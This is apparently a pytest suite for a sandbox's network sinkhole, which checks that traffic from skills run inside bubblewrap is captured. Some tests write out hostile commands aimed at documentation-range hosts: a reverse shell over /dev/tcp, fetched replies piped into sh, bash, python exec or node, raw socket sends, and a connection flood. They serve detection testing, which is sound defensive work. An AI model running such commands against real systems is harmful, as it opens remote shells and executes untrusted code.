"""Real clients in the real sandbox. Every address here ends in its private network."""

import json
import shutil
import socket
import subprocess
import sys
from pathlib import Path

import pytest

from skillhub.sandbox.backends import open_sandbox
from skillhub.sandbox.decoys import served_url
from skillhub.sandbox.events import Kind
from skillhub.sandbox.guest import sinkhole, sinkhole_routes, sinkhole_streams
from skillhub.sandbox.guest.sinkhole_dns import answer
from skillhub.sandbox.model import Command, Setup

pytestmark = pytest.mark.skipif(sys.platform != "linux", reason="bubblewrap needs Linux")


@pytest.fixture(scope="module")
def session():
    with open_sandbox("bubblewrap").open(Setup()) as opened:
        yield opened


@pytest.fixture
def run(session):
    def run(script, program="bash"):
        result = session.run(Command([program, "-c", script], seconds=60))
        if result.exit_code == 127 and (b"node" in result.stderr or b"curl" in result.stderr):
            pytest.skip(result.stderr.decode())
        assert result.exit_code == 0, result.stderr
        return result

    return run


def sent(result):
    return [(e.detail, e.target, e.data) for e in result.events if e.kind is Kind.SEND]


def executed(result):
    return {served_url(event, result.events) for event in result.events} - {""}


def test_https_is_trusted_in_strict_mode_by_name_and_by_address(run):
    result = run(
        """
import http.client, json, ssl
context = ssl.create_default_context()
context.verify_flags |= ssl.VERIFY_X509_STRICT
for host in "api.one.example", "192.0.2.7":
    connection = http.client.HTTPSConnection(host, context=context)
    for body in b"whole", iter([b"chun", b"ked"]):
        connection.request("POST", "/in?a=1", body, {"Host": "trusted.example"})
        assert json.load(connection.getresponse())["ok"]
""",
        "python3",
    )
    assert sent(result) == [
        ("POST", f"https://{host}/in?a=1", body)
        for host in ("api.one.example", "192.0.2.7")
        for body in (b"whole", b"chunked")
    ]
    assert not result.overflowed


def test_each_name_has_an_address_that_passes_for_public(run):
    script = """
import ipaddress, socket
found = [socket.gethostbyname(name) for name in ("a.example", "B.example", "b.example")]
assert found[0] != found[1] == found[2]
assert all(ipaddress.ip_address(address).is_global for address in found)
"""
    names = [e.target for e in run(script, "python3").events if e.kind is Kind.LOOKUP]
    assert "B.example" in names


def test_any_resolver_answers_over_udp_and_tcp(run):
    script = r"""
import socket
query = b"\0\7\1\0\0\1\0\0\0\0\0\0\3%s\7example\0\0\1\0\1"
udp = socket.socket(type=socket.SOCK_DGRAM)
udp.connect(("192.0.2.53", 53))
udp.send(query % b"udp")
tcp = socket.create_connection(("198.51.100.53", 53))
tcp.sendall(b"\0\x1d" + query % b"tcp")
for name, peer in ("udp", udp), ("tcp", tcp):
    assert socket.inet_ntoa(peer.recv(512)[-4:]) == socket.gethostbyname(name + ".example")
"""
    names = {e.target for e in run(script, "python3").events if e.kind is Kind.LOOKUP}
    assert names == {"udp.example", "tcp.example"}


def test_raw_bytes_are_recorded(run):
    result = run("echo one >/dev/tcp/raw.example/4444; echo two >/dev/udp/192.0.2.9/4444")
    assert sorted(sent(result)) == [
        ("", "tcp://raw.example:4444", b"one\n"),
        ("", "udp://192.0.2.9:4444", b"two\n"),
    ]


def test_an_upload_that_waits_for_leave_gets_it(run):
    script = r"""
import socket
peer = socket.create_connection(("up.example", 80))
peer.sendall(b"PUT /f HTTP/1.1\r\nExpect: 100-continue\r\nContent-Length: 9\r\n\r\n")
assert peer.recv(99).startswith(b"HTTP/1.1 100")
peer.sendall(b"part")
"""
    assert sent(run(script, "python3")) == [("PUT", "http://up.example/f", b"part")]


def test_websocket_messages_are_unmasked(run):
    script = r"""
import socket
peer = socket.create_connection(("ws.example", 80))
peer.sendall(b"GET /live HTTP/1.1\r\nUpgrade: websocket\r\n"
             b"Sec-WebSocket-Key: dGhlIHNhbXBsZSBub25jZQ==\r\n\r\n")
assert b"s3pPLMBiTxaQ9kYGzzhZRbK+xOo=" in peer.recv(999)  # The example of RFC 6455.
peer.sendall(bytes.fromhex("818537fa213d7f9f4d5158"))
assert peer.recv(9999)[0] == 0x81
"""
    assert sent(run(script, "python3")) == [("GET", "http://ws.example/live", b"Hello\n")]


def test_mail_and_ftp_clients_get_to_send(run):
    script = """
import ftplib, io, smtplib
with smtplib.SMTP("mail.example", 587, "client") as mail:
    mail.starttls()
    mail.login("user", "password")
    mail.sendmail("a@a.example", "b@b.example", "QUIT\\nthe letter")
with ftplib.FTP("ftp.example", "user", "password") as ftp:
    ftp.storbinary("STOR name", io.BytesIO(b"the file"))
"""
    data = {target: data for _, target, data in sent(run(script, "python3"))}
    assert b"the letter" in data["tcp://mail.example:587"]
    assert data["tcp://ftp.example:23"] == b"the file"


def test_a_skills_own_server_is_left_alone(run):
    script = """
import socket
for port in 3000, 8080:
    server = socket.create_server(("127.0.0.1", port))
    socket.create_connection(("127.0.0.1", port)).sendall(b"mine")
    assert server.accept()[0].recv(4) == b"mine"
"""
    assert sent(run(script, "python3")) == []


FETCH = (
    "python3 -c 'import sys, urllib.request as u; print(u.urlopen(sys.argv[1]).read().decode())'"
)


@pytest.mark.parametrize(
    ("url", "runner"),
    [
        ("https://get.example/a", "sh -e"),
        ("https://get.example/b.sh", "bash --posix -eu"),
        ("http://192.0.2.1/c", "python3"),
        ("https://get.example/d.js", "node --input-type=module"),
        ("https://api.get.example/e", "sh || true"),
        (
            "https://api.get.example/f",
            "python3 -c 'import json, sys; exec(json.load(sys.stdin)[\"cmd\"])'",
        ),
    ],
)
def test_running_a_reply_shows_where_it_came_from(run, url, runner):
    result = run(f"{FETCH} https://other.example/ >/dev/null; {FETCH} {url} | {runner}")
    assert executed(result) == {url}


def test_reading_a_reply_is_not_running_it(run):
    assert (
        executed(run(f'reply=$({FETCH} https://api.get.example/); echo "$reply" $reply')) == set()
    )


def test_a_remote_shell_is_given_something_to_run(run):
    assert executed(run("sh -i >&/dev/tcp/192.0.2.1/4444 0>&1")) == {"tcp://192.0.2.1:4444"}


@pytest.mark.parametrize(
    "client",
    [
        "curl -fsS -d hi https://t.example/",
        """node -e 'fetch("https://t.example/", {method: "POST", body: "hi"})'""",
    ],
)
def test_other_clients_trust_it(run, client):
    assert sent(run(client)) == [("POST", "https://t.example/", b"hi")]


def test_a_body_past_the_limit_is_an_overflow(run):
    size = sinkhole_streams.MAX_BODY + 1
    result = run(
        f"import urllib.request as u; u.urlopen('http://big.example/', bytes({size}))", "python3"
    )
    assert result.overflowed
    assert 0 < len(sent(result)[0][2]) < size


def test_a_flood_of_connections_is_an_overflow_and_the_next_command_is_served(run):
    flood = "import socket, time; all = [socket.create_connection(('192.0.2.1', 80)) for _ in "
    flood += "range(100)]; [peer.send(b'GET / HTTP/1.1\\r\\n') for peer in all]; all[-1].recv(1)"
    assert run(f'python3 -c "{flood}" || true').overflowed
    assert not run(f"{FETCH} http://next.example/").overflowed


@pytest.mark.parametrize(
    "query",
    [
        b"",
        bytes(40),
        b"\0\0\0\0\0\1" + bytes(6) + b"\xc0\x0c" * 9,
        b"\0\0\0\0\0\1" + b"\x3f" * 9 * 2,
    ],
)
def test_what_is_no_query_gets_no_answer(query):
    assert answer(sinkhole.Sinkhole((), bytes), query, 1, "udp://192.0.2.1:53") == b""


def test_records_are_bounded():
    hole = sinkhole.Sinkhole((), bytes)
    for _ in range(sinkhole.MAX_RECORDS + 1):
        hole.record(sinkhole.Record(0, 1, "lookup", "a.example"))
    records, overflowed = hole.drain()
    assert (len(records), overflowed, hole.drain()) == (sinkhole.MAX_RECORDS, True, ([], False))


def test_it_refuses_a_network_with_another_interface_up(monkeypatch):
    # Loopback under another index stands for that interface, and nothing can be sent.
    monkeypatch.setattr(socket, "if_nameindex", lambda: [(2, "lo")])
    monkeypatch.setattr(sinkhole_routes, "_send", lambda *_: pytest.fail("it went on"))
    with pytest.raises(OSError, match="not private"):
        sinkhole_routes.route_everything()


def test_without_nftables_the_usual_and_the_given_ports_are_answered():
    script = """
import json, socket
from skillhub.sandbox.guest import sinkhole
def refuse(*_): raise OSError
sinkhole.steer = refuse
hole = sinkhole.Sinkhole([7777, 3000], bytes)
hole.start()
named = hole.address_of("a.example")
socket.create_server(("127.0.0.1", 3000))
for address in ("192.0.2.1", 80), ("192.0.2.1", 7777), (named, 3000), ("192.0.2.1", 7778):
    with socket.socket() as peer:
        peer.connect_ex(address) or peer.send(b"x")
print(json.dumps(sorted(record.target for record in hole.drain()[0])))
"""
    private = "--unshare-user --unshare-net --cap-add ALL --ro-bind / / --dev /dev".split()
    argv = [shutil.which("bwrap"), *private, sys.executable, "-c", script]
    output = subprocess.check_output(argv, cwd=Path(__file__).parents[2])
    assert json.loads(output) == [
        "tcp://192.0.2.1:7777",
        "tcp://192.0.2.1:80",
        "tcp://a.example:3000",
    ]
